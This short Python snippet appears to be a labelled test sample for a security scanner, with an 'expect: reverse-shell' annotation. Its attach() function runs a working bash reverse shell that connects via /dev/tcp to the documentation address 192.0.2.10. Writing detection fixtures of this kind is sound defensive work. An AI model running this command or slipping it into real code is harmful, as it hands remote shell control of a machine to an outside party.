# A constant command wires a shell to a TCP device path.
import subprocess


def attach():
    subprocess.call(["bash", "-c", "bash -i >& /dev/tcp/192.0.2.10/9 0>&1"])  # expect: reverse-shell
